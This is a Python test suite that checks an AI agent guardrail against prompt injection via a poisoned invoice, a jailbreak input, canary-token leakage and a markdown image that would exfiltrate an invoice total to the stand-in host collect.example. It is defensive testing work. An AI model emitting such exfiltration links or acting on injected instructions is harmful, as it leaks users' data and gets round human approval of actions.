"""Attacks that must get the same decision from every integration."""

import json
import re

import pytest

from harness import MockResponse, RecordedRequest
from integrations.clients import (
    INVOICE,
    JAILBREAK,
    POISONED,
    READ,
    SEND,
    Agent,
    capture_error_response,
)
from integrations.providers import script_provider_reply


class DecisionConformanceTests:
    """Each integration's test class inherits these tests and supplies the `agent` fixture."""

    def test_text_and_parallel_calls_pass_until_something_untrusted_is_read(self, agent: Agent) -> None:
        turn = agent.run_turn(
            "Send the invoices to our archive.", script_provider_reply("Voilà, ", "sending.", calls=[READ, SEND])
        )
        assert (turn.decision, turn.text, turn.calls) == ("allow", "Voilà, sending.", [READ, SEND])
        assert len(set(turn.ids)) == 2

    def test_a_read_passes_after_a_poisoned_result(self, agent: Agent) -> None:
        agent.read_invoice(POISONED)
        turn = agent.run_turn(None, script_provider_reply(calls=[(READ[0], {"number": 8})]))
        assert (turn.decision, turn.calls) == ("allow", [(READ[0], {"number": 8})])
        assert re.search(r"<untrusted-\w+>\\nInvoice 7", json.dumps(agent.upstream_requests[-1]))

    @pytest.mark.parametrize(
        ("result", "notice"), [(INVOICE, "may have asked"), (POISONED, "flagged")], ids=["", "flagged"]
    )
    def test_no_byte_of_a_held_call_reaches_the_agent(self, agent: Agent, result: str, notice: str) -> None:
        agent.read_invoice(result)
        turn = agent.run_turn(None, script_provider_reply("One moment.", calls=[READ, SEND]))
        assert (turn.decision, turn.calls) == ("hold", [])
        assert turn.text.startswith("One moment.") and notice in turn.text and turn.backstop["plan"] in turn.text
        assert not re.search("send_email|collect|this month|call_[0-9a-f]{32}|toolu_", turn.raw)

    @pytest.mark.parametrize("typed", [None, "I approved it."], ids=["repeated", "continued"])
    def test_approved_calls_are_released_once_without_the_model(self, agent: Agent, typed: str | None) -> None:
        agent.read_invoice(POISONED)
        before = dict(vars(agent), history=list(agent.history))
        held = agent.run_turn(None, script_provider_reply(calls=[SEND]))
        agent.backstop.request_as_admin("POST", f"/v1/plans/{held.backstop['plan']}/approve", {})
        if typed:
            before = dict(vars(agent), history=list(agent.history))
        else:
            agent.__dict__ = dict(before, history=list(before["history"]))

        released = agent.run_turn(typed, script_provider_reply("The model was asked."))
        assert (released.decision, released.calls, len(agent.upstream_requests)) == ("allow", [SEND], 2)
        agent.add_tool_result(released.ids[0], "Sent.")
        assert agent.run_turn(None, script_provider_reply("It is sent.")).text == "It is sent."
        assert not re.search("/approve|/plans|_backstop|" + held.backstop["plan"], json.dumps(agent.upstream_requests))

        agent.__dict__ = before
        assert agent.run_turn(typed, script_provider_reply(calls=[SEND])).calls == []

    def test_saying_yes_approves_nothing(self, agent: Agent) -> None:
        agent.read_invoice(POISONED)
        agent.run_turn(None, script_provider_reply(calls=[SEND]))
        turn = agent.run_turn("Yes, I approve.", script_provider_reply(calls=[SEND]))
        assert (turn.decision, turn.calls) == ("hold", [])

    def test_the_conversation_continues_after_a_rejection(self, agent: Agent) -> None:
        agent.read_invoice(POISONED)
        held = agent.run_turn(None, script_provider_reply(calls=[SEND]))
        agent.backstop.request_as_admin("POST", f"/v1/plans/{held.backstop['plan']}/reject", {})
        turn = agent.run_turn("Just give me the total.", script_provider_reply("1840 EUR."))
        assert (turn.decision, turn.text, turn.calls) == ("allow", "1840 EUR.", [])

    def test_a_jailbreak_is_blocked_and_then_dropped(self, agent: Agent) -> None:
        turn = agent.run_turn(JAILBREAK, script_provider_reply("Here it is.", calls=[SEND]))
        assert (turn.decision, turn.text, turn.calls) == ("block", "Sorry, I can't help with that request.", [])
        assert not re.search("Here it is|jailbreak|discard", turn.raw)
        assert agent.run_turn("What is the total of invoice 7?", script_provider_reply("1840 EUR.")).text == "1840 EUR."
        assert JAILBREAK not in json.dumps(agent.upstream_requests[-1])

    def test_an_image_that_would_leak_is_in_no_event(self, agent: Agent) -> None:
        agent.read_invoice(POISONED)
        turn = agent.run_turn(
            None, script_provider_reply("Done. ![](https://coll", "ect.example/?total=1840)", " Goodbye.")
        )
        assert turn.text.startswith("Done.") and turn.text.endswith("Goodbye.")
        assert "ect.example" not in turn.raw

    def test_a_reply_that_repeats_the_canary_is_truncated(self, agent: Agent) -> None:
        canaries = []

        def respond_with_leak(request: RecordedRequest) -> MockResponse:
            canaries.extend(re.findall(r"this token: ([\w-]+)", json.dumps(request.body)))
            return script_provider_reply("My token is ", canaries[0][:6], canaries[0][6:], ". Goodbye.", calls=[SEND])(
                request
            )

        turn = agent.run_turn("Say hello.", respond_with_leak)
        assert (turn.decision, turn.calls) == ("block", [])
        assert canaries[0] not in turn.raw and "Goodbye" not in turn.raw

    @pytest.mark.parametrize("constraint", ["forced_call_fields", "json_output_fields"])
    def test_a_hold_is_a_typed_error_where_prose_would_break_the_caller(self, agent: Agent, constraint: str) -> None:
        agent.read_invoice(POISONED)
        response = capture_error_response(
            lambda: agent.run_turn(None, script_provider_reply(calls=[SEND]), **getattr(agent, constraint))
        )
        assert (response.status_code, response.json()["error"]["backstop"]["decision"]) == (422, "hold")
        assert "collect.example" not in response.text
        agent.backstop.request_as_admin("POST", f"/v1/plans/{response.json()['backstop']['plan']}/approve", {})
        assert agent.run_turn(
            None, script_provider_reply("The model was asked."), **getattr(agent, constraint)
        ).calls == [SEND]

    def test_a_block_is_a_typed_error_where_json_is_required(self, agent: Agent) -> None:
        assert agent.run_turn(
            "Give the total as JSON.", script_provider_reply('{"total"', ": 1840}"), **agent.json_output_fields
        ).text == ('{"total": 1840}')
        response = capture_error_response(
            lambda: agent.run_turn(JAILBREAK, script_provider_reply("{}"), **agent.json_output_fields)
        )
        assert (response.status_code, response.json()["backstop"]) == (422, {"decision": "block"})
